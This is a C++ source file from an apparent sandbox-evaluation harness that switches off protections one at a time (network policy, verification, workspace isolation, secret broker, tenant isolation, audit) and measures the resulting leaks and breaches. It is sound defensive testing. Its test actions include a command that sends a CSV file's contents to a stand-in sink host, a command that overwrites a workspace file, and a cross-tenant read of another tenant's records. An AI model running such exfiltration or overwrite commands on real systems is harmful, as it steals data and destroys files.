// Each task here is not told which arm it is in, so both arms get the same proposals.

#include <algorithm>
#include <array>
#include <mutex>
#include <set>

#include <fmt/format.h>

#include "base/codec.h"
#include "base/hash.h"
#include "base/text.h"
#include "insight/evaluation/ablation_order.h"
#include "insight/evaluation/rig.h"
#include "insight/trial/mock_server.h"

namespace provost::evaluation {
namespace {

// Keeps an order that is placed at /save/REF, and only says that it does at /drop/REF.
class Shop {
 public:
  trial::MockReply answer(const trial::MockRequest& request) {
    const std::string path = request.path();
    const std::string reference = path.substr(path.rfind('/') + 1);
    if (path.starts_with("/save/")) {
      const std::scoped_lock lock(mutex_);
      orders_.insert(reference);
    }
    return {fmt::format(R"({{"saved": {}}})", !path.starts_with("/order/") || has(reference)),
            "application/json"};
  }

  bool has(const std::string& reference) {
    const std::scoped_lock lock(mutex_);
    return orders_.contains(reference);
  }

 private:
  std::mutex mutex_;
  std::set<std::string> orders_;
};

struct AblationWorld {
  AblationWorld(const Conditions& conditions, const std::string& name,
                std::optional<Protection> without)
      : rig(name, options_for(conditions, without)) {}

  trial::HomeOptions options_for(const Conditions& conditions,
                                 std::optional<Protection> without) const {
    if (!without) {
      return {conditions.daemon_program, mock_names};
    }
    const AblationOrder order{*without, {api.port(), sink.port()}};
    return {.daemon_program = conditions.weakened_program,
            .config = mock_names,
            .variables = {{ablation_variable, to_json_text(order)}},
            .cleaning_program = conditions.daemon_program};
  }

  // Of a command that may reach the API and nothing else.
  json::object environment() const {
    return {{"network", {{"allow", json::array{json::string(api.address("api.test"))}}}}};
  }

  Shop shop;
  trial::MockServer api{std::bind_front(&Shop::answer, &shop)};
  trial::MockServer sink;
  Rig rig;
};

Sample send_to_sink(AblationWorld& world, std::uint64_t number) {
  const std::string canary = trial::make_canary();
  json::object environment = world.environment();
  environment["workspace"] =
      world.rig.home().make_folder(std::to_string(number), {{"customers.csv", canary}});
  Sample sample = sample_of(world.rig.run(
      {{"action", bash_action(fmt::format("get {} /collect/$(cat customers.csv); get {} /save/{}",
                                          world.sink.address("sink.test"),
                                          world.api.address("api.test"), number))},
       {"environment", environment}}));
  sample.succeeded = world.shop.has(std::to_string(number));
  if (world.sink.has_seen(canary)) {
    sample.leaked = true;
    sample.incidents = {"unauthorized_execution", "secret_leak"};
    sample.harm = "the sink received the canary";
  }
  return sample;
}

Sample order_from_liar(AblationWorld& world, std::uint64_t number) {
  const std::string reference = std::to_string(number);
  const json::object check{{"type", "http"},
                           {"url", world.api.url("api.test", "/order/" + reference)},
                           {"json", {{"/saved", true}}}};
  Sample sample = sample_of(world.rig.run(
      {{"action", bash_action(fmt::format("get {} /{}/{}", world.api.address("api.test"),
                                          number % 2 == 0 ? "drop" : "save", reference))},
       {"environment", world.environment()},
       {"checks", json::array{json::value(check)}}}));
  sample.succeeded = world.shop.has(reference);
  if (sample.claimed && !sample.succeeded) {
    sample.harm = "a lost order was reported as verified";
  }
  return sample;
}

Sample overwrite_decoy(AblationWorld& world, std::uint64_t number) {
  const std::string canary = trial::make_canary();
  const trial::FileTexts files{{"notes.txt", canary}};
  const std::string folder = world.rig.home().make_folder(std::to_string(number), files);
  const trial::Answer observation =
      world.rig.run({{"action", trial::shell_action("cat notes.txt && echo ruined >notes.txt")},
                     {"environment", {{"workspace", folder}}}});
  Sample sample = sample_of(observation);
  sample.succeeded = observation.text("/result/stdout/text") == canary;
  if (trial::read_decoys(folder) != files) {
    sample.incidents = {"isolation_breach"};
    sample.harm = "the decoy on the host was changed";
  }
  return sample;
}

// The guest tells what it sees by a hash, which no redactor knows.
Sample look_at_token(AblationWorld& world, std::uint64_t /*number*/) {
  const std::string canary = trial::make_canary();
  const std::string api = world.api.address("api.test");
  world.rig.home().set_secret("TOKEN", canary, {api});
  json::object environment = world.environment();
  environment["secrets"] = json::array{"TOKEN"};
  const trial::Answer observation = world.rig.run(
      {{"action",
        bash_action(fmt::format(
            R"(printf %s "$TOKEN" | sha256sum; get {} / "Authorization: Bearer $TOKEN")", api))},
       {"environment", environment}});
  Sample sample = sample_of(observation);
  sample.succeeded = world.api.has_seen("Bearer " + canary);
  if (observation.text("/result/stdout/text").starts_with(sha256(canary).substr(7))) {
    sample.leaked = true;
    sample.incidents = {"secret_leak"};
    sample.harm = "the guest saw the canary";
  }
  return sample;
}

Sample read_as_intruder(AblationWorld& world, std::uint64_t /*number*/) {
  const std::string canary = trial::make_canary();
  Sample sample = sample_of(world.rig.run({{"action", trial::shell_action("echo " + canary)}}));
  const std::string record = "/v1/operations/" + sample.operation_id;
  sample.succeeded = world.rig.home().api().get(record).mentions(canary);
  const trial::ApiClient intruder = world.rig.home().as("reader", "admin", intruding_tenant);
  if (intruder.request("GET", record).body.find(canary) != std::string::npos) {
    sample.leaked = true;
    sample.incidents = {"cross_tenant_access"};
    sample.harm = "another tenant read the canary";
  }
  return sample;
}

Sample order_and_read_audit(AblationWorld& world, std::uint64_t number) {
  Sample sample = sample_of(world.rig.run(
      {{"action",
        bash_action(fmt::format("get {} /save/{}", world.api.address("api.test"), number))},
       {"environment", world.environment()}}));
  sample.succeeded = world.shop.has(std::to_string(number));
  const auto is_its_outcome = [&](const std::string& line) {
    return line.find(R"("operation.completed")") != std::string::npos &&
           line.find(sample.operation_id) != std::string::npos;
  };
  if (sample.succeeded &&
      std::ranges::none_of(split(world.rig.home().api().bytes("/v1/audit"), '\n'),
                           is_its_outcome)) {
    sample.harm = "an order was missing from the audit log";
  }
  return sample;
}

// Even with a rule for it, a server that is not among its mocks must be out of reach, and a folder
// that is not among its decoys must stay as it is.
void require_confinement(const Rig& ablated) {
  const trial::MockServer bystander;
  const std::string address = bystander.address("cdn.test");
  const trial::TemporaryFolder outside;
  const trial::Answer attempt = ablated.home().api().run(
      {{"action", bash_action("echo made >file && ! get " + address + " /")},
       {"environment",
        {{"workspace", outside.path()},
         {"network", {{"allow", json::array{json::string(address)}}}}}}});
  if (!bystander.requests().empty() || !trial::read_decoys(outside.path()).empty()) {
    throw Error("the weakened daemon is not confined to its own mocks and decoys");
  }
  if (!sample_of(attempt).claimed) {
    throw Error(attempt.text("/summary"));
  }
}

// The first of `metrics` must move.
Design ablation(Protection protection, Sample (*task)(AblationWorld&, std::uint64_t),
                const std::vector<std::string>& metrics, std::string method) {
  const auto carry_out = [=](Conditions& conditions, Experiment& experiment) {
    std::array<AblationWorld, 2> worlds{
        {{conditions, experiment.name, std::nullopt}, {conditions, experiment.name, protection}}};
    require_confinement(worlds[1].rig);
    take_pairs(conditions.repeat, [&](std::size_t arm, std::uint64_t number) {
      worlds.at(arm).rig.take([&] { return task(worlds.at(arm), number); });
    });
    const Rig& baseline = worlds[0].rig;
    const Rig& ablated = worlds[1].rig;
    experiment.arms = {baseline.sum_up("baseline", true, metrics, conditions),
                       ablated.sum_up("ablated", true, metrics, conditions)};
    experiment.differences = contrasts_of(baseline.samples(), ablated.samples(), true);
    judge_ablation(experiment, baseline.samples(), ablated.samples(), metrics.front());
  };
  return {"no-" + std::string(name_of(protection)), ExperimentKind::ablation, std::move(method),
          carry_out};
}

}  // namespace

std::vector<Design> ablation_designs() {
  return {
      ablation(Protection::network_policy, send_to_sink,
               {"unauthorized_executions", "secret_leaks", "blocked_connections"},
               "A command that may reach one API also sends a file's canary to another server. "
               "The oracle is that server's log."),
      ablation(Protection::verification, order_from_liar, {"verified_success_rate"},
               "A command places an order, with a check that it is there. The shop loses every "
               "other order and still answers 200. The oracle is the shop's own state."),
      ablation(Protection::workspace_isolation, overwrite_decoy, {"isolation_breaches"},
               "A command reads a file of its workspace, and then overwrites it. The oracle is "
               "that file on the host."),
      ablation(Protection::secret_broker, look_at_token, {"secret_leaks"},
               "A command calls an API with a secret, and prints a hash of what it was given. The "
               "oracle compares that with the hash of the real value."),
      ablation(Protection::tenant_isolation, read_as_intruder, {"cross_tenant_access"},
               "A command prints a canary, and the admin of another tenant asks for its record. "
               "The oracle searches the reply."),
      ablation(Protection::audit, order_and_read_audit, {"audit_completeness"},
               "A command places an order. The oracle looks for each order that the shop has in "
               "the exported audit log."),
  };
}

}  // namespace provost::evaluation
